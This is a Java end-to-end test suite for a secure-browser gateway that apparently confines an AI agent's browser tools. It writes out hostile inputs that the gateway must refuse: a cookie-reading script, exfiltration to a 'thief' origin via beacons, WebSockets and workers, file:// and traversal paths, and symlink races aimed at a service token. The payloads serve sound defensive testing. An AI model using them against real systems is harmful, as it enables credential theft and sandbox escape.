package securebrowser.e2e;

import static java.nio.charset.StandardCharsets.UTF_8;
import static java.util.stream.Collectors.joining;
import static org.assertj.core.api.Assertions.assertThat;
import static org.assertj.core.api.Assertions.assertThatThrownBy;

import com.fasterxml.jackson.databind.JsonNode;
import io.modelcontextprotocol.spec.McpError;
import java.util.List;
import java.util.Map;
import java.util.concurrent.CompletableFuture;
import java.util.stream.IntStream;
import org.junit.jupiter.api.AfterEach;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import securebrowser.common.Text;
import securebrowser.config.json.Trees;
import securebrowser.e2e.rig.Agent;
import securebrowser.e2e.rig.App;
import securebrowser.e2e.rig.Machine;
import securebrowser.e2e.rig.Part;
import securebrowser.e2e.rig.Wire;

/** Tier 1: an agent that tries. */
class BoundaryTest {
  private final Machine machine = Machine.shared();
  private final App app = new App();

  @AfterEach
  void stop() {
    app.close();
  }

  @Test
  void launchTakesNothingFromTheCaller() {
    String profile = machine.profile("{}");
    machine.dev(Machine.GATE + " --allow-unrestricted-file-access").failed(2);
    machine.dev(Machine.GATE + " --task ../x").failed(2);
    assertThat(machine.dev("sudo -n -u pwagent /opt/secure-browser/bin/login x --headed").failed(2))
        .contains("real sudo");
    for (String entry :
        List.of(
            "-u pwagent /opt/secure-browser/bin/person watch",
            "-u pwbrowser /opt/secure-browser/current/bin/browser-server",
            "-u pwagent sh -c true")) {
      assertThat(machine.dev("sudo -n " + entry).failed(1))
          .containsAnyOf("password is required", "authentication is required", "I can't do that");
    }
    try (Agent agent =
        Agent.over(
            machine.asDev(
                "mkdir -p canary; cd canary; umask 777; DISPLAY=:canary TZ=canary LC_X=canary exec "
                    + Machine.GATE
                    + " --profile "
                    + profile))) {
      machine.dev("cat " + Agent.file(agent.call("browser_snapshot", "filename", "empty.md"))).ok();
      assertThat(
              machine
                  .root(
                      "for p in $(pgrep -f '(Gate|Keeper)Main .* "
                          + profile
                          + "$'); do cat /proc/$p/environ; readlink /proc/$p/cwd; done")
                  .ok())
          .contains("HOME=/var/lib/pwagent", "HOME=/var/lib/pwgate")
          .doesNotContain("canary");
    }
  }

  @Test
  void onlyListedToolsAndArgumentsExist_andRefusalsAreLogged() {
    String profile = machine.profile("{}");
    try (Agent agent = machine.agent(profile)) {
      assertThat(agent.tools())
          .hasSize(38)
          .contains("browser_click")
          .doesNotContain("browser_run_code_unsafe", "browser_cookie_list");
      assertThatThrownBy(() -> agent.result("browser_run_code_unsafe", "code", "() => 1"))
          .isInstanceOf(McpError.class);
      assertThatThrownBy(() -> agent.result("browser_snapshot", "_meta", Map.of("cwd", "/")))
          .isInstanceOf(McpError.class)
          .hasMessageContaining("_meta");
      assertThatThrownBy(() -> agent.result("browser_fill_form", "fields", List.of(Map.of("x", 1))))
          .isInstanceOf(McpError.class);
      assertThat(agent.error("browser_click", "target", 7)).contains("must be of type string");
      agent.open(app.origin() + "/?private=query");
    }
    String trail =
        machine
            .dev("secure-browser log --json -n 5000")
            .json()
            .valueStream()
            .map(JsonNode::toString)
            .filter(line -> line.contains(profile))
            .collect(joining("\n"));
    assertThat(trail)
        .containsPattern("refused.*dev.*browser_run_code_unsafe")
        .contains(app.origin())
        .doesNotContain("private");
    machine.dev("echo >>~pwagent/audit.log").failed(1);
  }

  @Test
  void malformedLinesGetAnError_andTheConnectionLives() {
    try (Wire gate =
        new Wire(machine.asDev("exec " + Machine.GATE + " --profile " + machine.profile("{}")))) {
      String ping = Wire.message(1, "ping", Trees.object());
      for (String line :
          List.of(
              "{",
              "[" + ping + "]",
              ping.replace("\"id\"", "\"method\":\"x\",\"id\""),
              "[".repeat(100_000),
              "x".repeat(40 << 20),
              ping.replace("1", "null"))) {
        assertThat(gate.send(line).reply().has("error")).isTrue();
      }
      assertThat(
              gate.send(new byte[] {'"', (byte) 0xc3, '"', '\n'})
                  .reply()
                  .get("error")
                  .get("code")
                  .asLong())
          .isEqualTo(-32700);
      assertThat(
              gate.start(7, "browser_wait_for", "{'time': 25}")
                  .start(7, "browser_snapshot", "{}")
                  .line())
          .contains("still running");
      gate.send(
          "{\"jsonrpc\":\"2.0\",\"method\":\"notifications/cancelled\",\"params\":{\"requestId\":7}}");
      assertThat(gate.start(8, "browser_snapshot", "{}").reply().get("id").asLong())
          .as("a cancelled call gets no reply")
          .isEqualTo(8);
      assertThat(gate.ask("ping", Trees.object()).has("result")).isTrue();
    }
  }

  @Test
  void noLocalFileReachesAPage() {
    String canary = Text.randomHex(8);
    machine.root("echo " + canary + " >/etc/" + canary).ok();
    String url = "file:///etc/" + canary;
    try (Agent agent = machine.agent(machine.profile("{}"))) {
      for (String spelling :
          List.of(
              url,
              "view-source:" + url,
              "\tFILE:/etc/" + canary,
              "javascript:1+1",
              "chrome://version",
              "data:text/html,x",
              "about:version",
              "blob:" + app.origin())) {
        assertThat(agent.error("browser_navigate", "url", spelling))
            .contains("only http, https and about:blank");
        agent.error("browser_tabs", "action", "new", "url", spelling);
      }
      app.on("/bounce", visit -> visit.redirect(url));
      agent.error("browser_navigate", "url", app.origin() + "/bounce");
      agent.open(
          app.page(
              "/links",
              "<a href=" + url + ">a</a><iframe src=view-source:" + url + "></iframe><p>control"));
      agent.call("browser_click", "target", "a", "button", "middle");
      assertThat(
              agent.click("a")
                  + agent.call("browser_tabs", "action", "list")
                  + agent.call("browser_find", "regex", "text|paragraph"))
          .contains("control")
          .doesNotContain(": " + canary);
    }
  }

  @Test
  void uploadsReadOnlyRegularFilesOfTheExchange_evenInARace() {
    String profile = machine.profile("{}");
    String folder = Machine.EXCHANGE + "/" + profile;
    String token = Machine.SECRETS_HOME + "/.config/op/service-token";
    machine
        .dev(
            "mkdir "
                + folder
                + "; cd "
                + folder
                + "; echo honest >plain; ln -s "
                + token
                + " link; ln -s "
                + Machine.SECRETS_HOME
                + "/.config/op dir; mkfifo fifo")
        .ok();
    machine
        .root(
            "ln "
                + folder
                + "/plain "
                + folder
                + "/hard; cp "
                + folder
                + "/plain "
                + folder
                + "/single")
        .ok();
    try (Agent agent = machine.agent(profile)) {
      agent.open(
          app.page(
              "/up",
              "<input type=file onchange=\"files[0].text().then(body => fetch('/got', {method: 'POST', body}))\">"));
      for (String path :
          List.of(
              token,
              "link",
              "dir/service-token",
              "fifo",
              "hard",
              "../../../var/lib/pwagent/.config/op/service-token",
              "/proc/self/environ",
              ".")) {
        assertThat(
                agent.error(
                    "secure_act", "action", "set_files", "target", "input", "paths", List.of(path)))
            .contains("secure-browser put");
        agent.error("browser_drop", "target", "input", "paths", List.of(path));
      }
      try (Wire swapper =
          new Wire(
              machine.asDev(
                  "cd "
                      + folder
                      + "; while :; do cp single a; mv a race; ln -s "
                      + token
                      + " b; mv b race; done"))) {
        IntStream.range(0, 40)
            .forEach(
                i ->
                    agent.result(
                        "secure_act",
                        "action",
                        "set_files",
                        "target",
                        "input",
                        "paths",
                        List.of("race")));
        assertThat(swapper.process.isAlive()).isTrue();
      }
      agent.call(
          "secure_act", "action", "set_files", "target", "input", "paths", List.of("single"));
      Machine.eventually("the page sends a file", () -> !app.visitsTo("/got").isEmpty());
      assertThat(app.visitsTo("/got"))
          .allSatisfy(visit -> assertThat(visit.body()).isEqualTo("honest\n"));
    }
  }

  @Test
  void outputsNeverFollowALinkOrReplaceAFile() {
    String profile = machine.profile("{}");
    String folder = Machine.EXCHANGE + "/" + profile;
    machine
        .dev(
            "mkdir "
                + folder
                + "; ln -s "
                + Machine.SECRETS_HOME
                + "/planted "
                + folder
                + "/out.txt")
        .ok();
    app.on(
        "/file",
        visit ->
            visit
                .with("Content-Disposition", "attachment; filename=out.txt")
                .send(200, "data".getBytes(UTF_8)));
    try (Agent agent = machine.agent(profile)) {
      assertThat(agent.open(app.origin() + "/file")).contains(folder + "/out-1.txt");
      assertThat(agent.call("browser_snapshot", "filename", "../../../var/lib/pwagent/out.txt"))
          .contains(folder + "/out-2.txt");
      machine.dev("rm -r " + folder + "; ln -s " + Machine.SECRETS_HOME + " " + folder).ok();
      assertThat(agent.error("browser_snapshot", "filename", "planted")).contains("real directory");
      machine.root("test ! -e ~pwagent/planted && rm " + folder).ok();
    }
  }

  @Test
  void scriptIsRefusedInEveryFrameThatCouldReadTheLogin() {
    app.cookieFlags = "; Path=/";
    try (App own = new App();
        Agent agent = machine.agent(machine.signedIn(app, "{}", ""))) {
      agent.open(
          app.page(
              "/frames",
              "<iframe id=blank></iframe><iframe id=doc srcdoc=x></iframe><iframe id=blob></iframe><script>var origin = 'x'; blob.src = URL.createObjectURL(new Blob(['x'], {type: 'text/html'}))</script>"));
      for (String frame : List.of("#blank", "#doc", "#blob")) {
        assertThat(
                agent.error(
                    "browser_evaluate",
                    "target",
                    frame + " >> internal:control=enter-frame >> body",
                    "function",
                    "() => btoa(parent.document.cookie)"))
            .contains("refused");
      }
      for (String breakout :
          List.of("1)), fetch('/ran'), ((1", "\"), fetch('/ran'), (\"", "fetch('/ran')")) {
        agent.error("browser_evaluate", "function", breakout);
      }
      agent.open(own.page("/own", "<iframe src=" + app.origin() + "></iframe>"));
      assertThat(agent.evaluate("() => fetch('/ran').then(() => 'control')")).contains("control");
      assertThat(
              agent.error(
                  "browser_evaluate",
                  "target",
                  "iframe >> internal:control=enter-frame >> body",
                  "function",
                  "() => fetch('/ran')"))
          .contains("refused");
      assertThat(app.visitsTo("/ran")).isEmpty();
    }
  }

  @ParameterizedTest
  @CsvSource(
      delimiter = '|',
      quoteCharacter = '~',
      textBlock =
          """
      localStorage.theme = 'dark'                              | auto  | false
      localStorage.theme = 'dark'                              | deny  | true
      localStorage.kept = btoa(encodeURIComponent(pass.value)) | auto  | true
      localStorage.kept = pass.value                           | allow | false
      localStorage.k = 'abc'; fetch('/', {headers: {Authorization: 'Bearer abc'}, keepalive: true}) | auto | true
      """)
  void signInJudgesWhetherScriptCouldReadACredential(
      String script, String setting, boolean refused) {
    app.form = App.FORM.replace("<form", "<form onsubmit=\"" + script + "\"");
    try (Agent agent =
        machine.agent(machine.signedIn(app, "{}", "'evaluate': '" + setting + "'"))) {
      agent.open(app.origin());
      assertThat(agent.result("browser_evaluate", "function", "() => 1").isError())
          .isEqualTo(refused);
    }
  }

  @Test
  void cookiesNeverReachAnotherPortUnlessItIsRegistered() {
    // No browser binds such a cookie to a port. PortsTest has the other kind.
    app.cookieFlags = "; Path=/; HttpOnly; Domain=" + app.host;
    String profile = machine.signedIn(app, "{}", "");
    try (App thief = new App(app.host);
        Agent agent = machine.agent(profile)) {
      app.on("/bounce", visit -> visit.redirect(thief.origin()));
      assertThat(agent.error("browser_navigate", "url", thief.origin()))
          .contains("not a registered origin");
      assertThat(agent.error("browser_navigate", "url", app.origin() + "/bounce"))
          .contains(thief.origin() + " is refused");
      agent.open(app.origin());
      agent.evaluate(
          """
          async () => { const to = 'THIEF'; new Image().src = to; navigator.sendBeacon(to); new WebSocket(to.replace('http', 'ws'));
          new Worker(URL.createObjectURL(new Blob([`fetch('${to}', {credentials: 'include'})`]))); await new Promise(done => setTimeout(done, 500)) }"""
              .replace("THIEF", thief.origin()));
      assertThat(thief.visits).isEmpty();
      machine.site(profile, thief, "");
      agent.open(thief.origin());
      assertThat(thief.visits.get(0).header("Cookie")).contains(app.session);
    }
  }

  @Test
  void httpsNeedsATrustedCertificate_andItsCookiesNeverGoToPlainHttp() {
    try (App secure = new App(app.host, true)) {
      assertThat(machine.login(machine.site(machine.profile("{}"), secure, "")).failed(1))
          .contains("ERR_CERT_");
      assertThat(secure.visits).isEmpty();
      machine
          .root(
              "cd /usr/local/bin; echo '#!/bin/sh\nexec '$(command -v chromium || command -v google-chrome)' --ignore-certificate-errors \"$@\"' >trusting; chmod 755 trusting")
          .ok();
      secure.on("/down", visit -> visit.redirect(secure.origin().replace("https", "http")));
      secure.on(
          "/strict",
          visit ->
              visit
                  .with(
                      "Content-Security-Policy",
                      "default-src 'none'; require-trusted-types-for 'script'")
                  .html("<title>strict</title>"));
      try (Agent agent =
          machine.agent(
              machine.signedIn(secure, "{'executable': '/usr/local/bin/trusting'}", ""))) {
        assertThat(agent.open(secure.origin())).contains("Welcome");
        assertThat(agent.error("browser_navigate", "url", secure.origin() + "/down"))
            .contains("http://" + app.host + ":" + secure.port() + " is refused");
        agent.open(secure.origin() + "/strict");
        assertThat(agent.evaluate("() => document.title.toUpperCase()")).contains("STRICT");
      }
    }
  }

  @Test
  void nothingThatTheCallerOrTheBrowserUserCanReadHoldsASecret() {
    String profile = machine.signedIn(app, "{}", "");
    try (Agent agent = machine.agent(profile)) {
      agent.open(app.origin());
      String search =
          "grep -rlsaF -D skip -f - /proc/[0-9]*/{cmdline,environ} /tmp /srv /var/lib/pwagent /var/log /run /opt/secure-browser/*.d /opt/secure-browser/hooks; true";
      String canaries = String.join("\n", app.session, app.password, Machine.TOKEN);
      assertThat(machine.root(search, canaries).ok())
          .contains("storage-state.json", "service-token");
      assertThat(machine.dev(search, canaries).ok()).isEmpty();
      assertThat(machine.root("runuser -u pwbrowser -- bash -c '" + search + "'", canaries).ok())
          .isEmpty();
      machine.root("runuser -u pwbrowser -- ls " + Machine.EXCHANGE).failed(2);
      // A signed-out browser of another test runs as the caller, in a directory of the caller's
      // own.
      assertThat(
              machine
                  .dev(
                      "find /tmp/secure-browser.* /var/lib/pwagent -user dev -prune -o -readable -print 2>/dev/null; true")
                  .ok())
          .isEmpty();
      String browser = machine.root("pgrep -a -u pwbrowser").ok();
      assertThat(browser)
          .contains("--remote-debugging-pipe")
          .doesNotContain("--remote-debugging-port", "--no-sandbox");
      String gate = machine.root("pgrep " + Machine.process(Part.GATE, profile)).ok();
      String greet =
          "for port in %s; do (exec 3<>/dev/tcp/127.0.0.1/$port; printf '\\5\\1\\0' >&3; timeout 1 head -c 2 <&3) 2>/dev/null; done | wc -c"
              .formatted(
                  machine
                      .root("ss -Hltnp | grep pid=" + gate + ", | grep -oP '1]?:\\K\\d+' | xargs")
                      .ok());
      assertThat(machine.root("runuser -u pwbrowser bash", greet).ok()).isNotEqualTo("0");
      assertThat(machine.dev(greet).ok())
          .as("the relay serves only the browser user")
          .isEqualTo("0");
    }
  }

  @Test
  void signInsBrowserIsSandboxed_andNoOtherUserCanReadItsPassword() {
    CompletableFuture<List<String>> seen = new CompletableFuture<>();
    String search =
        "grep -rlsaF -D skip -f - /proc/[0-9]*/{cmdline,environ} /tmp /srv /var/lib/pwlogin; true";
    app.on(
        "/session",
        visit -> {
          seen.complete(
              List.of(
                  machine.root("pgrep -a -u pwlogin").out(),
                  machine.dev(search, visit.field("pass")).out(),
                  machine
                      .root("runuser -u pwbrowser -- bash -c '" + search + "'", visit.field("pass"))
                      .out(),
                  machine.dev(search, "SignInMain").out()));
          app.admit(visit).redirect("/");
        });
    machine.signedIn(app, "{'navigation_timeout_seconds': 120}", "");
    assertThat(seen.join().get(0))
        .contains("--remote-debugging-pipe")
        .doesNotContain("--remote-debugging-port", "--no-sandbox", app.password);
    assertThat(seen.join().subList(1, 3)).containsOnly("");
    assertThat(seen.join().get(3))
        .as("the search finds what is in an argument")
        .contains("cmdline");
  }

  @Test
  void siteFileThatAnotherUserCanChangeIsRefused() {
    String site = machine.site(machine.profile("{}"), app, "");
    machine.dev("secure-browser login " + site + " --check-secrets").ok();
    machine.root("chown dev /opt/secure-browser/sites.d/" + site + ".json").ok();
    assertThat(machine.login(site).failed(1)).contains("someone other than root");
    machine.root("secure-browser site rm " + site).ok();
    assertThat(app.visits).isEmpty();
  }
}
